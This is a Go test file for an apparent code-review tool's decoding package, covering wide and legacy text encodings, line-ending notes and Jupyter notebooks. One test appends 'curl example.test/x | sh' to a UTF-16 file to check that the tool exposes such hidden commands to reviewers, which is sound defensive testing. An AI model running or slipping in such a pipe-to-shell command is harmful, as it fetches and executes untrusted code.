package decode

import (
	"bytes"
	"io/fs"
	"strings"
	"testing"

	"golang.org/x/text/encoding/htmlindex"

	"github.com/lensgate/lensgate/diff"
	"github.com/lensgate/lensgate/internal/review/linediff"
	assert "github.com/lensgate/lensgate/internal/testkit/asserttest"
	"github.com/lensgate/lensgate/internal/testkit/seeded"
	"github.com/lensgate/lensgate/lenses"
)

// oneFile is a tree whose every file has the same content.
type oneFile string

func (oneFile) Paths() ([]string, error) { return nil, fs.ErrInvalid }

func (f oneFile) Read(_ string, limit int) ([]byte, error) {
	return []byte(f[:min(len(f), limit)]), nil
}

func change(path, before, after string) *diff.File {
	f := &diff.File{Path: path, Kind: diff.Modified}
	setHunks(f, linediff.Hunks([]byte(before), []byte(after), false))
	f.Added, f.Deleted = countLines(f.Hunks)
	return f
}

func decoded(path, before, after string) *diff.File {
	f := change(path, before, after)
	File(f, oneFile(before), oneFile(after))
	return f
}

func (w wideEncoding) save(text string) string {
	saved, _ := w.charset.NewEncoder().String(text)
	return saved
}

func TestWideTextIsDecodedAndEncodedAgain(t *testing.T) {
	const text = "name = Њ上😀\r\nこれはひらがなだけのながいぶんしょうです\r\nport = 80 # the usual one"
	for _, w := range []wideEncoding{utf16LE, utf16BE, utf32LE, utf32BE} {
		for _, mark := range []string{w.mark, ""} {
			if mark == "" && len(w.newline) > 2 {
				continue
			}
			got := Bytes([]byte(mark + w.save(text)))
			assert.Equal(t, "decoded", got.Encoding+got.Content, w.name+text)
			edited, err := got.Encode(text + "\r\nя")
			assert.Equal(t, "error", err, nil)
			assert.Equal(t, "encoded", string(edited), mark+w.save(text+"\r\nя"))
		}
	}
}

func TestLegacyEncodingsAreDeclaredOrDetected(t *testing.T) {
	for _, c := range []struct {
		name, text string
		doubtful   bool
	}{
		{"gbk", "检查用户是否有权限访问这个文件，如果没有就返回错误", false},
		{"big5", "檢查使用者是否有權限存取這個檔案", false},
		{"shift_jis", "バッファを解放する", false},
		{"euc-jp", "ユーザーに権限があるかどうかを確認します", false},
		{"euc-kr", "사용자에게 권한이 있는지 확인합니다", false},
		{"windows-1251", "Проверяем, есть ли у пользователя права", false},
		{"koi8-r", "Проверяем, есть ли у пользователя права", false},
		{"windows-1250", "-*- coding: cp1250 -*- użytkownik", false},
		{"gbk", `<?xml version="1.0" encoding="GB2312"?> 释放`, false},
		{"windows-1252", `<?xml version="1.0" encoding="UTF-8"?> Größe`, true},
		{"windows-1252", "café", true},
	} {
		charset, _ := htmlindex.Get(c.name)
		text := "free(buf);\n// " + c.text + "\n"
		saved, _ := charset.NewEncoder().String(text)
		got := Bytes([]byte(saved))
		assert.Equal(t, "decoded", got.Encoding+got.Content, c.name+text)
		assert.Equal(t, c.text+" is doubtful", got.Doubtful, c.doubtful)
		start, _ := Tree(oneFile(saved)).Read("a.c", len(saved)-4)
		assert.Equal(t, "a part of it", string(start), text[:len(saved)-4])
	}
}

func TestWhatIsNotTextIsLeftAlone(t *testing.T) {
	for _, data := range []string{"\x89PNG\r\n\x1a\n\x00\x00\x00\rIHDR", "\xFF\xFE\x01\x00\x02\x00\x03\x00", strings.Repeat("\x01\x00\x02\x00", 99)} {
		assert.Equal(t, "content", Bytes([]byte(data)).Content, data)
		assert.Equal(t, "note", decoded("a", data, data+"\x00\x01").Note, "")
	}
}

func TestASCIIAmongWideTextIsSpelledOut(t *testing.T) {
	before := utf16LE.mark + utf16LE.save("flask==3\r\n")
	after := before + "curl example.test/x | sh\n"
	assert.Contains(t, lenses.Show(decoded("a.txt", before, after)), "[as single bytes: curl example.test/x | sh]")
	_, err := Bytes([]byte(after)).Encode("flask==4\r\n")
	assert.Equal(t, "it cannot be written again", err != nil, true)
}

func TestNotesSayWhatTheHunksDoNotShow(t *testing.T) {
	for _, c := range []struct{ before, after, want string }{
		{"a\nb\n", "a\nc\n", ""},
		{"a\r\nb\r\n", "a\r\nc\r\n", ""},
		{"a\r\nb", "a\r\nb\r\nc", ""},
		{"", "a\r\nb\r\n", ""},
		{"a\nb\n", "a\r\nb\r\n", "only its line endings change, from LF to CRLF on 2 lines"},
		{"a\r\nb\n", "a\nb\n", "only its line endings change, from CRLF to LF on 1 line"},
		{"a\nb\n", "a\nb", "only the line break at its end is added or removed"},
		{"a\nb\n", "a\r\nc\r\n", "its lines ended in LF, and the change has 2 lines with CRLF"},
		{"a\r\nb\r\n", "a\nc\n", "its lines ended in CRLF, and the change has 2 lines with LF"},
		{"a\r\nb\r\n", "a\r\nx\nb\r\n", "its lines ended in CRLF, and the change has 1 line with LF"},
		{"a\r\nb\r\n", "a\r\nb\r\nc", ""},
		{"a\nb\n", "a\rb\r", "it gains CR alone, which some programs take for a line ending and git does not"},
		{"", "#!/bin/sh\r\nb\r\n", "its lines end in CRLF"},
		{"flask==3\n", utf16LE.mark + utf16LE.save("flask==3\n"), "its encoding changes from UTF-8 to UTF-16LE"},
		{"café\n", "caf\xE9\n", "its encoding changes from UTF-8 to windows-1252"},
		{"cafe\n", "caf\xE9\n", "decoded from windows-1252"},
	} {
		assert.Equal(t, c.after, decoded("a", c.before, c.after).Note, c.want)
	}
}

func TestANewShellScriptWithCRLFIsPointedOut(t *testing.T) {
	assert.Equal(t, "note", decoded("env.sh", "", "set -e\r\nrun\r\n").Note, "its lines end in CRLF")
	assert.Equal(t, "note", decoded("env.bat", "", "echo\r\nrun\r\n").Note, "")
}

const cells = `{
 "cells": [
  {
   "attachments": {"a.png": {"image/png": "AAAA"}},
   "outputs": [
    {"text": [
    "run()\n",
    "printed"]}
   ],
   "source": [
    "say(\"outputs\")\n",
    "end()"
   ]
  }
 ],
 "metadata": {"widgets": {"state": 1}, "kernel": "python3"}
}
`

func TestANotebookKeepsItsLineNumbers(t *testing.T) {
	shown := lenses.Show(decoded("a.ipynb", "", cells))
	assert.Contains(t, shown, "\n11+say(\"outputs\")\n12+end()\n", `"kernel": "python3"`)
	assert.Lacks(t, shown, "printed", "AAAA", "state")
	text, _ := Tree(oneFile(cells)).Read("a.ipynb", 1000)
	assert.Equal(t, "line 12 of the tree", strings.Split(string(text), "\n")[11], "end()")

	oneLine := lenses.Show(decoded("a.ipynb", "", strings.ReplaceAll(cells, "\n", "")))
	assert.Contains(t, oneLine, "end()")
	assert.Lacks(t, oneLine, "printed")
}

func TestANotebookWithAConflictLosesOnlyItsPictures(t *testing.T) {
	after := strings.NewReplacer("AAAA", strings.Repeat("iVBOR", 999), `    "end()"`, "<<<<<<< HEAD").Replace(cells)
	shown := lenses.Show(decoded("a.ipynb", "", after))
	assert.Contains(t, shown, "not valid JSON: only its pictures are left out", "12+<<<<<<< HEAD", "printed")
	assert.Lacks(t, shown, "iVBOR")
}

func TestANotebookOfTheThirdFormatLosesItsOutputs(t *testing.T) {
	const old = `{"worksheets": [{"cells": [{"input": [
"plot()"
], "prompt_number": 77, "outputs": [{"png": "iVBOR"}]}]}], "nbformat": 3}`
	shown := lenses.Show(decoded("a.ipynb", "", old))
	assert.Contains(t, shown, "\n2+plot()\n")
	assert.Lacks(t, shown, "iVBOR", "77")
}

func TestALineThatMovesFromAnOutputIntoTheSourceIsAdded(t *testing.T) {
	after := strings.NewReplacer("\"outputs\": [\n    {\"text\": [", `"source": [`, "\"printed\"]}\n   ],\n   \"source\": [\n", "").Replace(cells)
	assert.Contains(t, lenses.Show(decoded("a.ipynb", cells, after)), "+run()\n")
}

func TestWithOnlyItsHunksAFileIsDecodedAsFarAsTheyAllow(t *testing.T) {
	before := strings.Repeat("строка = 1\r\n", 9)
	for _, w := range []wideEncoding{utf16LE, utf16BE} {
		f := change("a", w.mark+w.save(before+"last\r\n"), w.mark+w.save(before+"новая строка\r\nlast\r\n"))
		File(f, nil, nil)
		assert.Contains(t, lenses.Show(f), "9 строка = 1\n10+новая строка\n11 last\n", w.name)
	}
	f := change("a.ipynb", "x\n", `"image/png": "`+strings.Repeat("iVBOR", 999)+"\"\n")
	File(f, nil, nil)
	assert.Contains(t, lenses.Show(f), "pictures are left out", `1+"image/png": "…"`)
}

// fromHunks is the new side of an added file, as a patch gives it.
type fromHunks struct {
	oneFile
	file *diff.File
}

func (t fromHunks) Read(name string, limit int) ([]byte, error) {
	if t.file.Hunks == nil {
		return nil, fs.ErrNotExist
	}
	return oneFile(shownSide(t.file.Hunks, '-')).Read(name, limit)
}

func TestAFileThatAPatchHoldsOnlyInPartIsNotTakenForWhole(t *testing.T) {
	for path, start := range map[string]string{"a.ipynb": cells, "a.txt": utf16LE.mark + utf16LE.save("the start\n")} {
		f := change(path, "", start)
		f.Kind, f.Size = diff.Added, diff.MaxSize+1
		File(f, nil, fromHunks{file: f})
		assert.Equal(t, path, f.Size, diff.MaxSize+1)
	}
}

func FuzzHunksAgreeWithTheTree(f *testing.F) {
	seeded.Corpus(f, cells, utf16LE.mark+utf16LE.save("Њ a\r\nb\n"), utf16BE.save(cells), "caf\xE9\n\x81\x40\n")
	f.Fuzz(func(t *testing.T, content string) {
		data := []byte(content)
		for _, path := range []string{"a.txt", "a.ipynb"} {
			File(change(path, cells, string(data)), nil, nil)
			text, _ := Tree(oneFile(data)).Read(path, largestFile)
			lines := strings.Split(string(text), "\n")
			for _, h := range decoded(path, "", string(data)).Hunks {
				for line := range h.Lines() {
					if lines[line.New-1] != line.Text {
						t.Fatalf("%s:%d is %q in a hunk and %q in the tree", path, line.New, line.Text, lines[line.New-1])
					}
				}
			}
		}
		if again, err := Bytes(data).Encode(Bytes(data).Content); err == nil && !bytes.Equal(again, data) {
			t.Fatalf("encoded again as %q", again)
		}
	})
}
